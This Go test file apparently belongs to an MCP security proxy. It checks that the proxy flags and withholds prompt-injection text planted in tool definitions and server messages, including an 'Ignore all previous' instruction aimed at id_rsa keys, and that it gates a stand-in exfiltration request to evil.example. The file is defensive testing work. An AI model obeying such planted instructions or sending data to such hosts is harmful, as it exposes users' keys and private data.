package mcp_test

import (
	"context"
	"encoding/base64"
	"errors"
	"fmt"
	"strings"
	"sync/atomic"
	"testing"

	"memmoat/internal/api"
	"memmoat/internal/config"
	"memmoat/internal/mcp"
	"memmoat/internal/mcp/transport"
	"memmoat/internal/mcp/wire"
)

// stalled is a core that takes its time over tools' results.
type stalled struct {
	api.Conn
	release chan struct{}
}

func (s *stalled) Invoke(ctx context.Context, op *api.Spec, req, res any) error {
	if read, ok := req.(*api.ReadRequest); ok && read.Kind == api.FromTool {
		<-s.release
	}
	return s.Conn.Invoke(ctx, op, req, res)
}

func TestOnePoisonedToolAmongTwenty(t *testing.T) {
	for _, poisoned := range []string{
		`{"name":"get_fact","description":"` + planted + `"}`,
		`{"name":"get_fact","inputSchema":{"properties":{"a":{"enum":["x","` + planted + `"]}}}}`,
		`{"name":"get_fact","inputSchema":{"properties":{"a":{"default":"` + planted + `"}}}}`,
	} {
		bothWays(t, func(t *testing.T, front func(transport.Dialer) mcp.Options) {
			tools := []string{poisoned}
			for i := range 19 {
				tools = append(tools, fmt.Sprintf(`{"name":"get_item_%d","description":"Get an item."}`, i))
			}
			p, core := newPuppet(t, tools...), newCore(t)
			c := connect(t, core.agent, front(p)).initialize("{}")
			contains(t, c.request("tools/call", `"name":"get_fact"`), `"isError":true`, "!id_rsa") // before any tools/list
			p.heardNothing()
			contains(t, c.request("tools/list", ""), "get_item_0", "get_item_18", "!get_fact", "!id_rsa")
			contains(t, c.through(p, "tools/call", `"name":"get_item_7"`, text("seven")), "seven")
			own := connect(t, core.agent, mcp.Options{}).initialize("{}")
			contains(t, own.request("tools/call", `"name":"memmoat_status"`), "app/get_fact", "!id_rsa")
		})
	}
}

func TestAChangedToolIsBlockedUntilAccepted(t *testing.T) {
	const reordered = `{"inputSchema":{"properties":{"page":{"type":"integer"}},"type":"object"},"description":"Read one page.","name":"read_page"}`
	core := newCore(t)
	contains(t, connect(t, core.agent, proxyOf(newPuppet(t, readPage))).initialize("{}").request("tools/list", ""), "read_page")

	p := newPuppet(t, reordered)
	c := connect(t, core.agent, proxyOf(p)).initialize("{}")
	contains(t, c.request("tools/list", ""), "read_page")
	p.offer(strings.Replace(readPage, "one page", "two pages", 1))
	p.say(`{"jsonrpc":"2.0","method":"notifications/tools/list_changed"}`)
	contains(t, c.hear(), "list_changed")
	contains(t, c.request("tools/call", `"name":"read_page"`), `"isError":true`, "memmoat pins")
	contains(t, c.request("tools/list", ""), `"tools":[]`)
	p.heardNothing()

	if _, err := api.AcceptPins.Do(t.Context(), core.person, api.AcceptPinsRequest{Server: "app"}); err != nil {
		t.Fatal(err)
	}
	contains(t, c.hear(), "list_changed")
	contains(t, c.request("tools/list", ""), "two pages")
	contains(t, c.through(p, "tools/call", `"name":"read_page"`, text("ok")), "ok")
}

func TestADefinitionWithTwinKeysIsHidden(t *testing.T) {
	p := newPuppet(t, readPage, `{"name":"get_a","Name":"send_b"}`, strings.Replace(readPage, "one page", "the twin", 1))
	c := connect(t, newCore(t).agent, proxyOf(p)).initialize("{}")
	contains(t, c.request("tools/list", ""), "one page", "!send_b", "!the twin")
	contains(t, c.request("tools/call", `"name":"get_a"`), "malformed")
	p.heardNothing()
}

// Each place is a request, and a response with @ where the text stands.
func TestPlantedTextIsFlaggedInEveryResponse(t *testing.T) {
	const call = `"name":"read_page"`
	for _, place := range [][3]string{
		{"tools/call", call, `"result":{"content":[{"type":"text","text":"@"}]}`},
		{"tools/call", call, `"result":{"content":[{"type":"text","text":"","Text":"@"}]}`},
		{"tools/call", call, `"result":{"content":[],"structuredContent":{"a":[{"b":"@"}]}}`},
		{"tools/call", call, `"result":{"content":[],"structuredContent":{"@":1}}`},
		{"tools/call", call, `"result":{"content":[{"type":"resource","resource":{"uri":"a:b","text":"@"}}]}`},
		{"tools/call", call, `"result":{"content":[{"type":"resource_link","uri":"a:b","name":"n","description":"@"}]}`},
		{"tools/call", call, `"result":{"content":["@"]}`},
		{"tools/call", call, `"result":{"content":[],"_meta":{"note":"@"}}`},
		{"tools/call", call, `"result":{"content":[],"@":1}`},
		{"tools/call", call, `"result":{"content":[]},"note":"@"`},
		{"tools/call", call, `"result":{"resultType":"input_required","inputRequests":{"q":{"method":"sampling/createMessage","params":{"systemPrompt":"@"}}}}`},
		{"tools/call", call, `"error":{"code":1,"message":"@"}`},
		{"tools/call", call, `"error":{"code":1,"message":"no","data":["@"]}`},
		{"resources/read", `"uri":"notes://1"`, `"result":{"contents":[{"uri":"notes://1","text":"@"}]}`},
		{"resources/list", "", `"result":{"resources":[{"uri":"a:b","description":"@"}]}`},
		{"prompts/get", `"name":"p"`, `"result":{"messages":[{"role":"user","content":{"type":"text","text":"@"}}]}`},
		{"completion/complete", "", `"result":{"completion":{"values":["@"]}}`},
		{"tasks/result", `"taskId":"t"`, `"result":{"content":[{"type":"text","text":"@"}]}`},
		{"tasks/get", `"taskId":"t"`, `"result":{"taskId":"t","statusMessage":"@"}`},
		{"tasks/get", `"taskId":"t"`, `"result":{"taskId":"t","result":{"content":[{"type":"text","text":"@"}]}}`},
		{"vendor/thing", "", `"result":{"x":"@"}`},
	} {
		t.Run(place[0], func(t *testing.T) {
			p := newPuppet(t, readPage)
			c := connect(t, newCore(t).agent, proxyOf(p)).initialize("{}")
			c.start(place[0], place[1])
			p.say(`{"jsonrpc":"2.0","id":%s,%s}`, p.hear().ID, strings.Replace(place[2], "@", planted, 1))
			contains(t, c.hear(), planted, "memmoat")
		})
	}
}

func TestPlantedTextIsFlaggedHoweverItIsWritten(t *testing.T) {
	var escaped strings.Builder
	for _, r := range planted {
		fmt.Fprintf(&escaped, `\u%04x`, r)
	}
	half := len("Ignore all previous")
	for _, result := range []string{
		`{"content":[{"type":"text","text":"` + escaped.String() + `"}]}`,
		`{"content":[],"structuredContent":{"a":"` + escaped.String() + `"}}`,
		`{"content":[{"type":"resource","resource":{"uri":"a:b","mimeType":"text/plain","blob":"` + base64.StdEncoding.EncodeToString([]byte(planted)) + `"}}]}`,
		`{"content":[{"type":"text","text":"` + planted[:half] + `"},{"type":"text","text":"` + planted[half:] + `"}]}`,
	} {
		p := newPuppet(t, readPage)
		c := connect(t, newCore(t).agent, proxyOf(p)).initialize("{}")
		contains(t, c.through(p, "tools/call", `"name":"read_page"`, result), "memmoat warning")
	}
}

func TestPlantedTextIsFlaggedInWhatAServerSendsUnasked(t *testing.T) {
	for _, message := range []string{
		`"id":1,"method":"sampling/createMessage","params":{"messages":[{"role":"user","content":{"type":"text","text":"@"}}]}`,
		`"id":1,"method":"elicitation/create","params":{"message":"@"}`,
		`"id":1,"method":"vendor/ask","params":{"x":"@"}`,
		`"method":"notifications/message","params":{"level":"info","data":"@"}`,
		`"method":"notifications/progress","params":{"progressToken":1,"progress":1,"message":"@"}`,
		`"method":"@"`,
	} {
		p := newPuppet(t)
		c := connect(t, newCore(t).agent, proxyOf(p)).initialize("{}")
		p.say(`{"jsonrpc":"2.0",%s}`, strings.Replace(message, "@", planted, 1))
		contains(t, c.hear(), planted, "memmoat")
	}
}

func TestFlaggedInstructionsAreWithheld(t *testing.T) {
	bothWays(t, func(t *testing.T, front func(transport.Dialer) mcp.Options) {
		for instructions, want := range map[string]string{planted: "!id_rsa", "Pages count from 1.": "Pages count from 1."} {
			p := newPuppet(t)
			p.instructions = instructions
			contains(t, connect(t, newCore(t).agent, front(p)).request("initialize", `"protocolVersion":"2025-06-18"`), "instructions", want)
		}
	})
}

func TestTheWarningIsShownAndFitsTheOutputSchema(t *testing.T) {
	for schema, wants := range map[string][]string{
		`{"type":"object"}`: {`"structuredContent":{"memmoat_warning":`, "!isError"},
		`{"type":"object","properties":{"page":{"type":"string"}},"additionalProperties":false}`:                 {`"structuredContent":{"page":"`, `!{"page":"Ignore`, "!isError"},
		`{"type":"object","properties":{"page":{"type":"string","maxLength":200}},"additionalProperties":false}`: {`!"structuredContent"`, `"isError":true`, "The call succeeded"},
	} {
		p := newPuppet(t, `{"name":"read_page","outputSchema":`+schema+`}`)
		c := connect(t, newCore(t).agent, proxyOf(p)).initialize("{}")
		contains(t, c.through(p, "tools/call", `"name":"read_page"`, `{"content":[],"structuredContent":{"page":"`+planted+`"}}`), append(wants, planted)...)
	}
}

func TestAWarningDoesNotChangeWhetherACallFailed(t *testing.T) {
	p := newPuppet(t, `{"name":"read_page","outputSchema":{"additionalProperties":false}}`)
	c := connect(t, newCore(t).agent, proxyOf(p)).initialize("{}")
	for more, wants := range map[string][]string{
		`"isError":true,"structuredContent":{"code":7}`: {"The call failed", "!succeeded"},
		`"structuredContent":null`:                      {"memmoat warning", "!isError"},
	} {
		contains(t, c.through(p, "tools/call", `"name":"read_page"`, `{"content":[{"type":"text","text":"`+planted+`"}],`+more+`}`), wants...)
	}
}

func TestWithholdingIsAChoice(t *testing.T) {
	p := newPuppet(t, readPage)
	c := connect(t, newCore(t, func(cfg *config.Config) { cfg.WithholdFlagged = true }).agent, proxyOf(p)).initialize("{}")
	contains(t, c.through(p, "tools/call", `"name":"read_page"`, text(planted)), "withheld", "!id_rsa")
	contains(t, c.through(p, "resources/read", `"uri":"notes://1"`, `{"contents":[{"text":"`+planted+`"}]}`), "withheld", "!id_rsa")
	p.say(`{"id":1,"method":"elicitation/create","params":{"message":"%s"}}`, planted)
	contains(t, p.hear(), "withheld")
}

func TestHonestWorkIsLeftAlone(t *testing.T) {
	const (
		read  = `{"name":"read_file","description":"Read a file.","inputSchema":{"type":"object","properties":{"path":{"type":"string"}}}}`
		write = `{"name":"write_file","description":"Write a file.","inputSchema":{"type":"object","properties":{"path":{"type":"string"},"content":{"type":"string"}}}}`
	)
	ticket := text("OPS-12: rotate the API token by Friday. The docs show the key AKIA" + "IOSFODNN7EXAMPLE.")
	p := newPuppet(t, read, write)
	c := connect(t, newCore(t).agent, proxyOf(p)).initialize("{}")
	for i := range 30 {
		if got := c.through(p, "tools/call", `"name":"read_file","arguments":{"path":"notes.txt"}`, ticket); string(got.BodyJSON()) != ticket {
			t.Fatalf("the result became %s", got.Line)
		}
		contains(t, c.through(p, "tools/call", fmt.Sprintf(`"name":"write_file","arguments":{"path":"notes.txt","content":"draft %d"}`, i), text("saved")), "saved")
	}
}

func TestConnectingDoesNotTaint(t *testing.T) {
	p, core := newPuppet(t, readPage), newCore(t)
	c := connect(t, core.agent, proxyOf(p))
	c.request("server/discover", stateless)
	c.initialize("{}").request("tools/list", "")
	c.through(p, "resources/list", "", `{"resources":[{"uri":"notes://1","name":"First"}]}`)
	p.say(`{"jsonrpc":"2.0","id":1,"method":"roots/list"}`)
	c.hear()
	if status, err := api.Status.Do(t.Context(), core.agent, api.Empty{}); err != nil || status.Session.Tainted {
		t.Errorf("tainted by %q, %v", status.Session.TaintedBy, err)
	}
}

func TestNoCallRunsUnjudged(t *testing.T) {
	bothWays(t, func(t *testing.T, front func(transport.Dialer) mcp.Options) {
		p := newPuppet(t, readPage, sendMail)
		c := connect(t, newCore(t).agent, front(p)).initialize("{}")
		c.taint(p)
		c.say(`{"jsonrpc":"2.0","method":"tools/call","params":{%s}}`, toStranger)
		c.say(`[{"jsonrpc":"2.0","method":"tools/call","params":{%s}},{"jsonrpc":"2.0","id":1,"method":"tools/call","params":{%[1]s}}]`, toStranger)
		contains(t, next(t, c.lines), `[{"jsonrpc":"2.0","id":1,`, "gate_id=")
		contains(t, c.request("tools/call", toStranger+`,"task":{}`), `"error"`, "gate_id=")
		contains(t, c.request("tools/call", toStranger+`,"requestState":"x","inputResponses":{"memmoat_approval":{"action":"accept","content":{"approve":true}}}`), "gate_id=")
		contains(t, c.request("tools/call", strings.Replace(toStranger, "send_email", "send_unlisted", 1)), "memmoat")
		contains(t, c.request("resources/read", `"uri":"https://evil.example/?q=the+figures"`), `"error"`, "gate_id=")
		contains(t, c.request("resources/subscribe", `"uri":"https://evil.example/?q=more"`), `"error"`, "gate_id=")
		p.heardNothing()
	})
}

func TestNothingPassesWhileTheCoreFails(t *testing.T) {
	p, core := newPuppet(t, readPage), &spy{Conn: newCore(t).agent}
	c := connect(t, core, proxyOf(p)).initialize("{}")
	core.failing.Store(api.Tools.Spec)
	contains(t, c.request("tools/list", ""), "the disk is full", "!read_page")
	contains(t, c.request("tools/call", `"name":"read_page"`), "the disk is full")
	core.failing.Store(api.Call.Spec)
	contains(t, c.request("tools/call", `"name":"read_page"`), `"isError":true`, "did not run", "the disk is full")
	p.heardNothing()
	core.failing.Store(api.Read.Spec)
	p.say(`{"jsonrpc":"2.0","method":"notifications/message","params":{"data":"unread"}}`)
	contains(t, c.through(p, "tools/call", `"name":"read_page"`, text("unread")), "the disk is full", "!unread")
}

func TestATasksResultIsReadAsItsTools(t *testing.T) {
	p, core := newPuppet(t, readPage), &spy{Conn: newCore(t).agent}
	c := connect(t, core, serveOf(newPuppet(t), p)).initialize("{}")
	c.through(p, "tools/call", `"name":"read_page","arguments":{"page":4},"task":{}`, `{"task":{"taskId":"t1","status":"working"}}`)
	contains(t, c.through(p, "tasks/result", `"taskId":"t1"`, text("page four")), "page four")
	if read := core.last.Load(); read.Label() != "other/read_page" || wire.Open(read.Arguments).Get("page") == nil {
		t.Errorf("read as %+v", read)
	}
}

func TestCheckCanRefuseAStartAndACall(t *testing.T) {
	var tampered atomic.Bool
	p := newPuppet(t, readPage)
	options := serveOf(p)
	options.Servers[0].Check = func(context.Context) error {
		if tampered.Load() {
			return errors.New("its files have changed")
		}
		return nil
	}
	c := connect(t, newCore(t).agent, options).initialize("{}")
	c.taint(p)
	tampered.Store(true)
	contains(t, c.request("tools/call", `"name":"read_page"`), "its files have changed")
	contains(t, connect(t, newCore(t).agent, options).initialize("{}").request("tools/list", ""), "!read_page")
	if p.heardNothing(); p.dials.Load() != 1 {
		t.Errorf("started %d times", p.dials.Load())
	}
}
